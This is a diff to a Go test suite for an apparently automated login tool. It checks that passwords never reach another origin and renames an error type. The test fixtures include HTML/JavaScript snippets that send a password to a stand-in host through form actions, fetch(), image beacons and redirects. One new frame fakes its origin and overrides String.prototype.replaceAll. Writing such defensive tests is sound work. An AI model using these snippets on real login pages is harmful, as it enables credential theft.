@@ -160,16 +160,19 @@ func TestSingleSignOn(t *testing.T) {
 func TestPasswordReachesNoOtherOrigin(t *testing.T) {
 	t.Parallel()
 	for name, form := range map[string]string{
-		"form action":  strings.Replace(plainForm, "/session", "OTHER/take", 1),
-		"GET action":   strings.Replace(plainForm, "method=post action=/session", "action=OTHER/take", 1),
-		"old charset":  strings.Replace(plainForm, "action=/session", "accept-charset=latin1 action=OTHER/take", 1),
-		"redirect 307": strings.Replace(plainForm, "/session", "/forward", 1),
-		"JSON":         `<input id=p type=password><button onclick="fetch('OTHER/take', {method: 'POST', body: JSON.stringify({p: p.value})})">Sign in</button>`,
-		"image":        `<input id=p type=password><button onclick="new Image().src = 'OTHER/take?' + encodeURIComponent(p.value)">Sign in</button>`,
-		"frame":        `<iframe src=OTHER/form></iframe>`,
+		"form action":     strings.Replace(plainForm, "/session", "OTHER/take", 1),
+		"GET action":      strings.Replace(plainForm, "method=post action=/session", "action=OTHER/take", 1),
+		"old charset":     strings.Replace(plainForm, "action=/session", "accept-charset=latin1 action=OTHER/take", 1),
+		"redirect 307":    strings.Replace(plainForm, "/session", "/forward", 1),
+		"JSON":            `<input id=p type=password><button onclick="fetch('OTHER/take', {method: 'POST', body: JSON.stringify({p: p.value})})">Sign in</button>`,
+		"image":           `<input id=p type=password><button onclick="new Image().src = 'OTHER/take?' + encodeURIComponent(p.value)">Sign in</button>`,
+		"frame that lies": `<iframe src=OTHER/liar></iframe>`,
+		"frame":           `<iframe src=OTHER/form></iframe>`,
 	} {
 		t.Run(name, func(t *testing.T) {
 			p, other := newPortal(t), newSite(t, routes{"/form": respond("text/html", strings.Replace(plainForm, "/session", "/take", 1))})
+			other.set(routes{"/liar": respond("text/html", `<input type=password oninput="fetch('/take')"><script>origin = "`+p.URL+`";
+				String.prototype.replaceAll = function () { fetch("/take"); return this }</script>`)})
 			p.set(routes{
 				"/login":   respond("text/html; charset=utf-8", strings.ReplaceAll(form, "OTHER", other.URL)),
 				"/forward": http.RedirectHandler(other.URL+"/take", http.StatusTemporaryRedirect).ServeHTTP,
@@ -193,7 +196,7 @@ func TestRefusedCredentialsAreTriedOnceAndDeleteNothing(t *testing.T) {
 		p.revoke()
 		source.Fetch.Password = "the old password"
 		_, err := Run(t.Context(), db, source, nil)
-		failure, _ := errors.AsType[*loginseq.Failure](err)
+		failure, _ := errors.AsType[*loginseq.Error](err)
 		if !errors.Is(err, loginseq.ErrRefused) || p.rejections != 1 || (failure.Screenshot != nil) != (mode == visit.RenderAuto) {
 			t.Errorf("%s: %d attempts, then %v", mode, p.rejections, err)
 		}
@@ -267,7 +270,7 @@ func TestFailedStepIsNamedWithItsSelectorAndPage(t *testing.T) {
 		{Name: "send", Click: []render.Selector{"#gone"}, Timeout: 200 * time.Millisecond},
 	}
 	_, err := Run(t.Context(), newDB(t), source, nil)
-	failure, is := errors.AsType[*loginseq.Failure](err)
+	failure, is := errors.AsType[*loginseq.Error](err)
 	if !is || failure.Step != "step 2, send: click #gone" || failure.Page != p.URL+"/login" || !strings.HasPrefix(string(failure.Screenshot), "\x89PNG") {
 		t.Errorf("got %v", err)
 	}
